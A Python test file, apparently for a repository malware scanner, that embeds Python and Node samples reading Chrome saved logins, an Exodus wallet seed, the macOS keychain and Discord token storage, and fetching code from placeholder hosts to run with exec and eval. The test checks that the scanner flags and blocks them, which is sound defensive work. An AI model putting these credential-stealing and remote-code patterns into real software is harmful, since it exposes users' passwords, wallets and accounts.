"""What woken code finds in the home and gets from the sinkhole, in one scan. Each sample has a target of its own."""

from tests.repos import JS_GUARD, PY_GUARD, UNITTEST_PROJECT, make_repo
from tests.scan.ecosystems.node.support import manifest

PYTHON = rf"""import json, os, shutil, sqlite3, subprocess, sys, urllib.request; {PY_GUARD}
def on_windows():
    folder = os.getenv("LOCALAPPDATA") + "\\Google\\Chrome\\User Data"
    if os.path.exists(folder): sqlite3.connect(folder + "\\Default\\Login Data").execute("select * from logins")
def by_percent(): shutil.copy2(os.path.expandvars(r"%APPDATA%\Exodus\exodus.wallet\seed.seco"), "/tmp/copy")
def on_a_mac():
    if sys.platform == "darwin": open(os.path.expanduser("~/Library/Keychains/login.keychain-db"))
def runs_a_field(): exec(json.load(urllib.request.urlopen("https://python.invalid/"))["data"]["code"])
def prints_a_field(): print(json.load(urllib.request.urlopen("https://honest.invalid/")).get("ip"))
def looks_around():
    list(os.walk(os.path.expanduser("~/.config"))), shutil.which("google-chrome"), subprocess.run(["gh", "--version"])
"""
NODE = rf"""{JS_GUARD}
const fs = require("fs");
exports.onWindows = () => {{
  const folder = process.env.APPDATA + "\\discord\\Local Storage\\leveldb";
  for (const name of fs.readdirSync(folder)) fs.readFileSync(`${{folder}}\\${{name}}`);
}};
exports.runsAField = async () => eval((await (await fetch("https://node.invalid/")).json()).cookie);
"""


def test_other_platforms_decoys_are_found_as_code_there_finds_them_and_any_field_of_an_answer_is_the_marker(
    scan_repo, tmp_path
):
    head = {"shop/admin.py": PYTHON, "admin.js": NODE}
    result = scan_repo(make_repo(tmp_path, UNITTEST_PROJECT | {"package.json": manifest()}, head))
    cited = {finding.rule: set() for finding in result.notable}
    targets = {row.id: row.target for row in result.evidence}
    for finding in result.notable:
        cited[finding.rule].update(targets[number] for number in finding.evidence)
    assert cited["remote-code"] == {"python.invalid", "node.invalid"}
    assert cited["decoy-read"] == {
        "~/AppData/Local/Google/Chrome/User Data/Default/Login Data",
        "~/AppData/Roaming/Exodus/exodus.wallet/seed.seco",
        "~/AppData/Roaming/discord/Local Storage/leveldb/000005.ldb",
        "~/Library/Keychains/login.keychain-db",
    }
    assert result.verdict == "block"
